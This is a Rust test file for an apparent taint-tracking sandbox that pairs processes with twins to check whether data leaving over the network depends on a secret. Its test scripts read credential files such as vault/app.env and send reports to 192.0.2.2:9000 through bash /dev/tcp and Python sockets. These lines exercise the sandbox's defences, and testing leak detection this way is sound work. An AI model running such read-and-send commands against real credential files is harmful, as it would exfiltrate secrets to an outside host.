//! Output that does not depend on a secret passes, where taint alone would stop it.

use std::io::Read;

use super::*;

pub fn trials() -> Vec<Trial> {
    trials![with_twins: real_programs_send_their_reports,
        a_pair_retires_when_the_secret_is_wiped,
        a_pair_follows_signals_and_the_clock,
        other_threads_are_parked,
        a_mapped_secret_has_a_shadow,
    ]
}

/// Each leaves in `report` what it sends.
const PROGRAMS: [(&str, &str, &str); 4] = [
    (
        "a checksum",
        "bash -c 'sum=$(sha256sum < vault/app.env); echo \"$sum\" > sum
                  echo checked > report; echo checked > /dev/tcp/192.0.2.2/9000'",
        "checked\n",
    ),
    ("wc", "wc -l < vault/app.env > report; SEND < report", "2\n"),
    ("a pipeline", "cat vault/app.env | cut -d= -f1 | tee report | SEND", "USER\nPASSWORD\n"),
    (
        "Python",
        "/usr/bin/python3 -Sc \"import socket
text = open('vault/app.env').read()
open('values', 'w').write(text)
report = f'{len(text.splitlines())} settings'
open('report', 'w').write(report)
socket.create_connection(('192.0.2.2', 9000)).sendall(report.encode())\"",
        "2 settings",
    ),
];

fn real_programs_send_their_reports() {
    settings();
    let events = Events::from_now();
    for (name, script, report) in PROGRAMS {
        assert_eq!(String::from_utf8_lossy(&arrives(ROOT, script)), report, "{name}");
        assert!(!is_labelled("report") && holds("report", report), "{name}");
    }
    assert_eq!(about_secrets(&events), []);
    assert!(is_labelled("sum") && is_labelled("values") && !leaks("sum"));

    keep("");
    let events = Events::from_now();
    for (name, script, _) in PROGRAMS {
        fs::remove_file("report").unwrap();
        assert!(arrives(ROOT, script).is_empty() && is_labelled("report"), "{name}");
    }
    let mut obstacles = obstacles(&events);
    obstacles.dedup();
    assert_eq!(obstacles, ["off"]);
}

fn a_pair_retires_when_the_secret_is_wiped() {
    for wipes in [false, true] {
        let work = |pause: &dyn Fn()| {
            let mut secret = [0; 64];
            fs::write("pid", std::process::id().to_string())?;
            let length = File::open("vault/key")?.read(&mut secret)?;
            if wipes {
                secret.fill(0);
            }
            std::hint::black_box(&mut secret);
            (0..8).for_each(|_| _ = nix::unistd::getppid());
            pause();
            std::hint::black_box(&mut secret);
            check(length == SECRET.len())
        };
        assert!(race(ROOT, work, || {
            let pid = fs::read_to_string("pid").unwrap().parse().unwrap();
            let is_traced = !must(&format!("grep TracerPid /proc/{pid}/status")).ends_with("\t0\n");
            assert_eq!([is_tainted(pid), paired() == [pid], is_traced], [!wipes; 3]);
            assert_eq!(living_twins(), usize::from(!wipes));
        }));
    }
}

/// What it sends depends on the handler, a child and the time, so the twin must have seen all
/// three.
fn a_pair_follows_signals_and_the_clock() {
    let script = "/usr/bin/python3 -Sc \"import os, signal, socket, time
secret, seen = open('vault/key').read(), []
signal.signal(signal.SIGALRM, lambda *_: seen.append('alarm'))
signal.setitimer(signal.ITIMER_REAL, 0.2)
while not seen: time.sleep(0.5)
child = os.fork() or os._exit(7)
seen.append(os.waitpid(child, 0)[1] >> 8)
socket.create_connection(('192.0.2.2', 9000)).sendall(f'{seen} {time.time()} {os.urandom(4)}'.encode())\"";
    let got = String::from_utf8(arrives(ROOT, script)).unwrap();
    assert!(got.starts_with("['alarm', 7] 1"), "{got}");
}

fn other_threads_are_parked() {
    let work = || {
        let (sender, receiver) = std::sync::mpsc::channel();
        let other = std::thread::spawn(move || receiver.recv());
        learn("vault/key")?;
        send(REPORT)?;
        _ = sender.send(());
        check(other.join().is_ok()).and(fs::write("joined", ""))
    };
    assert_eq!(gets(ROOT, work), REPORT);
    assert!(exists("joined"));
}

fn a_mapped_secret_has_a_shadow() {
    settings();
    let part = |length| {
        gets(ROOT, move || {
            let file = File::open("vault/app.env")?;
            let number = std::os::fd::AsRawFd::as_raw_fd(&file);
            send(
                &crate::harness::sys::Mapping::new(nix::libc::MAP_PRIVATE, number)?.text()
                    [..length],
            )
        })
    };
    assert_eq!([part(5), part(6)], [&b"USER="[..], b""]);
}
